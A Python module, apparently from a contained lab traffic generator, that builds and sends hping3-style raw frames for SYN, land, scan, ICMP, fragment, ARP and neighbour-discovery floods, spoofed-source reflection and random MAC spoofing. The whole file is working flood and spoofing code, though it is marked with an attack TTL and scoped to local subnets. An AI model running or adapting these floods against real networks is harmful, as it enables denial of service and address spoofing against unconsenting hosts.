"""Floods in the manner of hping3: frames are built beforehand, and sent from a raw socket."""

import itertools
import math
import random
import socket
import struct
from collections.abc import Callable, Iterator
from contextlib import suppress
from ipaddress import ip_address
from typing import Any

from dpkt import arp, icmp, icmp6, ip, ip6, tcp, udp

from traffic_gen import services
from traffic_gen.containment import Surroundings
from traffic_gen.pacing import batches
from traffic_gen.stream import ATTACK_TTL, Outcome, Stream

_MTU = 1500
_POOL, _POOL_OF_VARIED, _LARGEST_POOL = 256, 16384, 65536
_ETHERTYPE = {False: b"\x08\x00", True: b"\x86\xdd"}
_NOBODYS_MAC = bytes.fromhex("020000dead01")
_TCP_FLAGS = {
    "syn": [tcp.TH_SYN],
    "land": [tcp.TH_SYN],
    "scan": [tcp.TH_SYN],
    "ack": [tcp.TH_ACK],
    "rst": [tcp.TH_RST],
    "odd-flags": [0, tcp.TH_FIN | tcp.TH_PUSH | tcp.TH_URG, tcp.TH_SYN | tcp.TH_FIN, tcp.TH_FIN],
}
# The service asked, and the packets and bytes that each request draws.
_REFLECTIONS = {"dns-reflection": (services.DNS, 1, 3000), "ntp-reflection": (services.NTP, 6, 440)}


def flags_of(stream: Stream) -> int:
    return int(random.Random(stream.seed).choice(_TCP_FLAGS.get(stream.kind, [0])))


def protocol_of(stream: Stream) -> int:
    if stream.kind in _TCP_FLAGS:
        return socket.IPPROTO_TCP
    if stream.kind == "icmp":
        return socket.IPPROTO_ICMPV6 if stream.is_ipv6 else socket.IPPROTO_ICMP
    if stream.kind == "protocol":
        return random.Random(stream.seed).choice(services.UNSPOKEN_PROTOCOLS)
    return socket.IPPROTO_UDP


def prepare_attack(stream: Stream, host: Surroundings) -> Callable[[Outcome], None]:
    is_varied = stream.kind in ("scan", "discovery") or "random" in (*stream.sources, stream.mac)
    wanted = _POOL_OF_VARIED if is_varied else _POOL
    routes = len(stream.targets) * len(stream.sources or [0]) * len(stream.via or [0])
    wanted = min(math.ceil(wanted / routes) * routes, _LARGEST_POOL)
    if stream.rate:
        wanted = min(wanted, int(stream.rate * stream.seconds) + 1)
    pool = itertools.cycle(list(itertools.islice(frames(stream, host), wanted)))
    _resolve([target for target in stream.targets if target in host.macs], stream.is_ipv6)
    raw = socket.socket(socket.AF_PACKET, socket.SOCK_RAW)
    raw.bind((host.interface, 0))
    raw.setblocking(False)

    def send(outcome: Outcome) -> None:
        with raw:
            for count in batches(stream):
                with suppress(OSError):  # a full queue costs the rest of the batch
                    for frame in itertools.islice(pool, count):
                        raw.send(frame)
                        outcome.sent += 1

    return send


def _resolve(targets: list[str], is_ipv6: bool) -> None:
    """Have the kernel look the targets up, as it would for hping3. They learn of us by that."""
    for target in targets:
        with socket.socket(socket.AF_INET6 if is_ipv6 else socket.AF_INET) as knock:
            knock.setblocking(False)
            knock.connect_ex((target, services.CLOSED))


def frames(stream: Stream, host: Surroundings) -> Iterator[bytes]:
    """The stream's frames. The same seed gives the same ones."""
    draw = random.Random(stream.seed)
    flags, own = flags_of(stream), host.own_address_for(stream.targets[0])
    subnet = host.subnet_of(own)
    tag = struct.pack("!HH", 0x8100, stream.vlan) if stream.vlan else b""
    routes = itertools.product(stream.targets, stream.sources or (own,), stream.via or [None])

    def anyone() -> str:
        return str(subnet[draw.randrange(1, subnet.num_addresses - 1)])

    for number, (target, source, reflector) in enumerate(itertools.cycle(routes)):
        source = anyone() if source == "random" else source
        if reflector or stream.kind == "land":
            source = target
        destination = reflector or target
        if stream.mac == "random":
            sender = b"\x02" + draw.randbytes(5)
        else:
            sender = _mac_for(stream.mac, host) if stream.mac else _packed_mac(host.mac)
        if stream.kind == "discovery":
            receiver, packet = _lookup(source, anyone())
            yield receiver + sender + tag + packet
            continue
        link = _mac_for(destination, host) + sender + tag + _ETHERTYPE[stream.is_ipv6]
        segment = _segment(stream, flags, number, draw)
        for packet in _datagrams(stream, source, destination, segment, draw):
            yield link + packet


def _packed_mac(mac: str) -> bytes:
    return bytes.fromhex(mac.replace(":", ""))


def _mac_for(text: str, host: Surroundings) -> bytes:
    if mac := host.macs.get(text):
        return _packed_mac(mac)
    address = ip_address(text)
    if str(address) != text:
        return _mac_for(str(address), host)
    if address.is_multicast and address.version == 6:
        return b"\x33\x33" + address.packed[-4:]
    if address.is_multicast or address == host.subnet_of(text).broadcast_address:
        return b"\xff" * 6
    return _NOBODYS_MAC


def _lookup(source: str, wanted: str) -> tuple[bytes, bytes]:
    """Where a request for an address's owner goes, and the request with its Ethernet type."""
    asker, sought = ip_address(source).packed, ip_address(wanted).packed
    if len(sought) == 4:
        # ARP has no hop limit. This byte is where IPv4 keeps it.
        marked_mac = bytes([ATTACK_TTL]) + bytes(5)
        return b"\xff" * 6, b"\x08\x06" + bytes(arp.ARP(sha=marked_mac, spa=asker, tpa=sought))
    group = ip_address("ff02::1:ff00:0").packed[:13] + sought[13:]
    message = icmp6.ICMP6(type=135, data=bytes(4) + sought)
    packet = ip6.IP6(src=asker, dst=group, nxt=58, hlim=ATTACK_TTL, plen=len(message), data=message)
    return b"\x33\x33" + group[12:], _ETHERTYPE[True] + bytes(packet)


def _segment(stream: Stream, flags: int, number: int, draw: random.Random) -> Any:
    payload = bytes(stream.size or 0)
    source_port = draw.randrange(1024, 32768)  # below the range that the hosts' sockets use
    port = services.CLOSED if stream.port is None else stream.port
    if stream.source_port is not None:
        source_port, port = stream.source_port, stream.port or source_port
    if stream.kind in _TCP_FLAGS:
        return tcp.TCP(
            sport=port if stream.kind == "land" else source_port,
            dport=number % 65535 + 1 if stream.kind == "scan" else port,
            seq=draw.getrandbits(32),
            ack=draw.getrandbits(32),
            flags=flags,
            data=payload,
        )
    if stream.kind == "icmp":
        echo = struct.pack("!HH", source_port, number % 65536) + payload
        return icmp6.ICMP6(type=128, data=echo) if stream.is_ipv6 else icmp.ICMP(type=8, data=echo)
    if stream.kind == "protocol":
        return payload
    if stream.kind in _REFLECTIONS:
        port, count, size = _REFLECTIONS[stream.kind]
        payload = services.REQUEST.pack(count, stream.size or size, True).ljust(32, b"\0")
    return udp.UDP(sport=source_port, dport=port, ulen=8 + len(payload), data=payload)


def _datagrams(
    stream: Stream, source: str, destination: str, segment: Any, draw: random.Random
) -> Iterator[bytes]:
    """The segment in IP packets: one, or its fragments if it is too big for the link."""
    protocol = protocol_of(stream)
    ends = {"src": ip_address(source).packed, "dst": ip_address(destination).packed}
    identity = draw.randrange(1, 65536)

    def wrap(data: Any, offset: int = 0, more: bool = False) -> bytes:
        if not stream.is_ipv6:
            header = ip.IP(**ends, p=protocol, ttl=ATTACK_TTL, id=identity, data=data)
            header.offset, header.mf = offset // 8, more
            return bytes(header)
        following = protocol
        if offset or more:
            data = struct.pack("!BxHI", protocol, offset | more, identity) + data
            following = socket.IPPROTO_FRAGMENT
        return bytes(ip6.IP6(**ends, nxt=following, hlim=ATTACK_TTL, plen=len(data), data=data))

    whole = wrap(segment)
    header_bytes = 40 if stream.is_ipv6 else 20
    body = whole[header_bytes:]
    room = (_MTU - header_bytes - 8) // 8 * 8
    if stream.kind == "fragments":
        # Middle pieces only: the receiver holds each one, waiting for the rest.
        yield wrap(body[: min(len(body) // 8 * 8, room)], offset=room, more=True)
    elif len(whole) <= _MTU:
        yield whole
    else:
        for offset in range(0, len(body), room):
            yield wrap(body[offset : offset + room], offset, offset + room < len(body))
